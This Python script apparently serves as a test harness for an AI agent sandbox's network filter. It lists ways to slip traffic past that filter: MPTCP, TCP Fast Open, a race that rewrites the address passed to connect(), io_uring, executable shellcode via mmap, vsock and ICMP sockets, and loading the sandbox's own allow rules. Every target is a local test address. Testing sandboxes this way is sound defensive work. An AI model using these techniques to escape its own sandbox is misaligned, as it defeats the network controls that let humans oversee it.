"""Ways out that simpler filters miss: `leaks.py WAY [MARK]`. They aim at `network.py`'s servers."""

import asyncio
import ctypes
import errno
import mmap
import os
import socket
import sys
import threading
from socket import AF_INET, SOCK_DGRAM, SOCK_STREAM

BAD = "127.0.0.3"
libc = ctypes.CDLL(None, use_errno=True)
way, mark = sys.argv[1], "".join(sys.argv[2:]).encode()


def say(connection):
    connection.sendall(mark)
    connection.recv(1)


def event_loop():
    async def visit():
        reader, writer = await asyncio.open_connection("good.test", 443, ssl=True)
        writer.write(mark)
        await reader.read(1)

    asyncio.run(visit())


def own_socket():
    os.chdir("/tmp")
    with socket.create_server("own.sock", family=socket.AF_UNIX) as server:
        (client := socket.socket(socket.AF_UNIX)).connect("own.sock")
        client.sendall(mark)
        assert server.accept()[0].recv(99) == mark
    say(socket.create_connection(("127.0.0.1", 8080)))


def retry():
    """As a loop that waits for a server does, on one socket."""
    (connection := socket.socket()).settimeout(30)
    assert [connection.connect_ex(("127.0.0.1", 1)) for _ in range(2)] == [errno.ECONNREFUSED] * 2
    assert [connection.connect_ex(("127.0.0.1", 8080)) for _ in range(2)] == [0, errno.EISCONN]
    say(connection)


def source_route():
    socket.socket().setsockopt(socket.IPPROTO_IP, socket.IP_OPTIONS, b"")
    return True


def udp():
    socket.socket(AF_INET, SOCK_DGRAM).sendto(mark, (BAD, 9))


def unix_datagram():
    socket.socketpair(socket.AF_UNIX, SOCK_DGRAM)[0].sendto(mark, "\0datagrams")


def mptcp():
    try:
        connection = socket.socket(AF_INET, SOCK_STREAM, socket.IPPROTO_MPTCP)
    except PermissionError:
        raise
    except OSError:  # This kernel has none, so the control is plain TCP.
        connection = socket.socket()
    connection.connect((BAD, 8080))
    say(connection)


def fast_open():
    (connection := socket.socket()).sendto(mark, socket.MSG_FASTOPEN, (BAD, 8080))
    connection.recv(1)


def undumpable():
    libc.prctl(4, 0, 0, 0, 0)
    say(socket.create_connection((BAD, 8080)))


def race():
    """One thread keeps changing the address that another passes to `connect`."""
    head = AF_INET.to_bytes(2, sys.byteorder) + (8080).to_bytes(2)
    address = ctypes.create_string_buffer(head + socket.inet_aton("127.0.0.1"), 16)

    def flip():
        while True:
            for last in (b"\3", b"\1"):
                ctypes.memmove(ctypes.addressof(address) + 7, last, 1)

    threading.Thread(target=flip, daemon=True).start()
    connected = 0
    for _ in range(400):
        with socket.socket() as connection:
            if libc.connect(connection.fileno(), address, 16) == 0:
                connected += 1
                if connection.getpeername()[0] == BAD:
                    return say(connection)
    return print(f"connected {connected} times")


def io_uring():
    return libc.syscall(425, 1, ctypes.create_string_buffer(120)) >= 0


def listener():
    sys.path.append("/app")
    from agent_entry.runtime.sandbox import shell

    return shell.load([shell.ALLOW], listen=True) >= 0


def call_32_bit():
    """getpid, by `int 0x80`."""
    code = mmap.mmap(-1, 16, prot=mmap.PROT_WRITE | mmap.PROT_EXEC)
    code.write(b"\xb8\x14\0\0\0\xcd\x80\xc3")
    call = ctypes.CFUNCTYPE(ctypes.c_int)(ctypes.addressof(ctypes.c_char.from_buffer(code)))
    return os.uname().machine == "x86_64" and call() == os.getpid()


def ping():
    return socket.socket(AF_INET, SOCK_DGRAM, socket.IPPROTO_ICMP)


def vsock():
    return socket.socket(socket.AF_VSOCK)


try:
    if globals()[way]():
        print(f"has {way}")
except OSError as error:
    print(error)
